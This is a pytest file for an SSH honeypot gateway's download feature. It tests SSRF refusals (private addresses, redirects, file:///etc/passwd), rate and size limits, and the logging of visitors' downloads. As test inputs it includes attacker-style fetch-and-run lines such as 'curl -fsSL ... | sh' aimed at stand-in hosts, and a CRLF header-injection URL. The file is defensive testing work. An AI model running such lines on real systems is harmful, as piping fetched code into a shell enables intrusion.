"""Runs in a closed network, where every address but our own belongs to `web_server`."""

import asyncio
import hashlib
import json
import subprocess
import sys

import pytest

from ssh_gateway.downloads.downloader import REDIRECTS, Downloader
from ssh_gateway.downloads.settings import DownloadSettings
from ssh_gateway.settings import GatewaySettings
from ssh_gateway.view import View
from tests.ssh_gateway.downloads import web_server
from tests.ssh_gateway.downloads.web_server import PACKED, PAYLOAD
from tests.support.farm import PATIENCE_S, Farm
from tests.support.namespaces import ip, neighbour

NEAR = """
    address add 11.0.0.2/24 dev wire
    address add 2a00:f::2/64 dev wire nodad
    route add default via 11.0.0.1
    route add ::/0 via 2a00:f::1
    route add local 15.0.0.0/24 dev lo
"""
FAR = """
    address add 11.0.0.1/24 dev wire
    address add 2a00:f::1/64 dev wire nodad
    address add 2a00:1::1/64 dev lo nodad
    route add local 12.0.0.0/7 dev lo
    route add local 10.0.0.0/8 dev lo
"""
HOSTS = """
127.0.0.1 localhost
12.0.0.1 files.example
10.0.0.1 inside.example mixed.example
12.0.0.9 mixed.example
"""
GATEWAY = GatewaySettings(listen=["13.1.0.0/16:22", "0.0.0.0:2222"], proxies=["13.2.0.1"])
VIEW = View("13.3.0.1", "203.0.113.1")


@pytest.fixture(scope="module")
def log_file(tmp_path_factory):
    scratch = tmp_path_factory.mktemp("web")
    log, pem = scratch / "log", scratch / "pem"
    with neighbour() as inside:
        ip(NEAR)
        ip(FAR, inside)
        for name, text in {"hosts": HOSTS, "nsswitch.conf": "hosts: files\n"}.items():
            (scratch / name).write_text(text)
            subprocess.run(["mount", "--bind", scratch / name, f"/etc/{name}"], check=True)
        certify = "openssl req -x509 -newkey ed25519 -nodes -subj /CN=x -keyout - -out -"
        pem.write_bytes(subprocess.check_output(certify.split()))
        command = [*inside, sys.executable, web_server.__file__, log, pem]
        with subprocess.Popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE) as server:
            server.stdout.readline()
            yield log


@pytest.fixture(autouse=True)
def seen(log_file):
    """Gives one field of what the server has seen in this test."""
    log_file.write_text("")

    def values(field):
        notes = map(json.loads, log_file.read_text().splitlines())
        return [note[field] for note in notes if field in note]

    return values


def downloader(**settings):
    return Downloader(DownloadSettings(never=["13.4.0.0/24"], **settings), GATEWAY)


async def failure(download, url, view=VIEW):
    with pytest.raises(OSError) as caught:
        await download(url, view)
    return caught.value.strerror


@pytest.mark.parametrize(
    "url",
    [
        "http://12.0.0.1/a",
        "http://[2a00:1::1]/a",
        "https://files.example/a",
        "http://mixed.example/a",
        "http://12.0.0.1/to?https://files.example/to?/a",
        "http://12.0.0.1/a b\r\nHost: x",
    ],
)
async def test_a_public_file_arrives(url, seen):
    assert await downloader()(url, VIEW) == PAYLOAD
    assert "10.0.0.1" not in seen("address")


@pytest.mark.parametrize(
    ("url", "reason"),
    [
        ("http://10.0.0.1/", "not a public address"),
        ("http://inside.example/", "not a public address"),
        ("http://[::ffff:10.0.0.1]/", "not a public address"),
        ("http://localhost/", "not a public address"),
        ("http://167772161/", "not a valid URL"),
        ("http://[/", "not a valid URL"),
        ("http://11.0.0.2/", "an address of this farm"),  # an interface's
        ("http://[2a00:f::2]/", "an address of this farm"),
        ("http://15.0.0.7/", "an address of this farm"),  # routed to this machine
        ("http://13.1.9.9/", "an address of this farm"),  # listened on
        ("http://13.2.0.1/", "an address of this farm"),  # the proxy
        ("http://13.3.0.1/", "an address of this farm"),  # what the visitor dialled
        ("http://13.4.0.1/", "an address of this farm"),  # named in `never`
        ("http://12.0.0.2:25/", "the port is not in downloads.ports"),
        ("ftp://12.0.0.2:80/", "only http and https are fetched"),
        ("file:///etc/passwd", "only http and https are fetched"),
    ],
)
async def test_a_refused_place_gets_no_connection_even_by_redirect(url, reason, seen):
    assert await failure(downloader(), url) == reason
    assert seen("address") == []
    assert await failure(downloader(), f"http://12.0.0.1/to?{url}") == reason
    assert seen("address") == ["12.0.0.1"]


async def test_a_request_carries_nothing_but_the_url(seen):
    await downloader()("http://a:b@files.example/to?http://c:d@files.example/a", VIEW)
    names = {name for headers in seen("headers") for name in headers}
    assert names == {"Host", "User-Agent", "Accept", "Accept-Encoding", "Connection"}


@pytest.mark.parametrize(
    ("url", "settings", "reason"),
    [
        ("12.0.0.1/endless", {"max_mb": 0.5}, "larger than downloads.max_mb"),
        ("12.0.0.1/slow", {"timeout_s": 0.2}, "it took longer than downloads.timeout_s"),
        ("12.0.0.1/loop", {}, f"more than {REDIRECTS} redirects"),
        ("12.0.0.1/loop", {"per_destination": 2}, "over downloads.per_destination"),
        ("12.0.0.1/short", {}, "the server's answer was broken or cut off"),
        ("12.0.0.1/missing", {}, "HTTP status 404"),
        ("12.0.0.1:8080/", {}, "Connect call failed"),
        ("unknown.example/", {}, "Name or service not known"),
        ("\udcff.example/\udcff", {}, "not a valid URL"),
    ],
)
async def test_a_failure_has_its_reason(url, settings, reason):
    assert (await failure(downloader(**settings), f"http://{url}")).startswith(reason)


async def test_a_compressed_answer_is_not_unpacked():
    assert await downloader()("http://12.0.0.1/packed", VIEW) == PACKED


@pytest.mark.parametrize(
    ("limit", "url", "source"),
    [
        ("per_destination", "http://12.0.0.{}/", "203.0.113.{}"),
        ("per_source", "http://12.0.{}.1/", "203.0.113.1"),
        ("per_gateway", "http://12.0.{}.1/", "203.0.113.{}"),
    ],
)
async def test_a_rate_is_kept(limit, url, source, seen):
    download = downloader(**{limit: 2})
    *allowed, last = [(url.format(n), View(VIEW.host, source.format(n))) for n in (1, 2, 3)]
    assert [await download(*each) for each in allowed] == [PAYLOAD] * 2
    assert await failure(download, *last) == f"over downloads.{limit}"
    assert len(seen("address")) == 2
    if limit != "per_gateway":
        assert await download("http://12.9.9.9/", View(VIEW.host, "203.0.113.9")) == PAYLOAD


async def test_one_source_cannot_take_every_slot():
    download = downloader(at_once=4)
    slow = asyncio.create_task(download("http://12.0.0.1/slow", VIEW))
    await asyncio.sleep(0)
    assert await failure(download, "http://12.0.0.1/a") == "over downloads.at_once"
    assert await download("http://12.0.0.1/a", View(VIEW.host, "203.0.113.2")) == PAYLOAD
    slow.cancel()
    await asyncio.wait([slow])
    assert await download("http://12.0.0.1/a", VIEW) == PAYLOAD


@pytest.fixture(scope="module")
def farm(log_file, tmp_path_factory):
    with Farm(tmp_path_factory.mktemp("farm"), config="downloads.enabled = true") as farm:
        yield farm


async def event_for(farm, eventid, url):
    async with asyncio.timeout(PATIENCE_S):
        while not (found := [each for each in farm.events(eventid) if each.get("url") == url]):
            await asyncio.sleep(0.05)
    return found[0]


@pytest.mark.parametrize(
    ("line", "url"),
    [
        ("wget -q {} && sh one", "http://files.example/one"),
        ("curl -fsSL {} | sh", "https://12.0.0.1/to?/two"),
        ("busybox wget -q {} && sh three", "http://12.0.0.1/three"),
    ],
)
async def test_a_visitors_download_is_kept_and_logged(farm, line, url):
    assert (await farm.run(line.format(url))).stdout == "payload\n"
    event = await event_for(farm, "cowrie.session.file_download", url)
    assert event["shasum"] == hashlib.sha256(PAYLOAD).hexdigest()
    assert (farm.data_dir / event["outfile"]).read_bytes() == PAYLOAD


async def test_a_download_in_the_background_outlasts_its_connection(farm):
    await farm.run("nohup sh -c 'sleep 0.3; wget http://12.0.0.1/later' >/dev/null 2>&1 &")
    event = await event_for(farm, "cowrie.session.file_download", "http://12.0.0.1/later")
    assert event["destfile"] == "/root/later"


async def test_the_operator_learns_of_a_refusal_and_the_visitor_does_not(farm):
    result = await farm.run("wget http://10.0.0.1/x")
    assert result.exit_status == 4
    assert result.stderr.endswith("Connecting to 10.0.0.1:80... failed: Connection refused.\n")
    event = await event_for(farm, "cowrie.session.file_download.failed", "http://10.0.0.1/x")
    assert event["error"] == "not a public address"
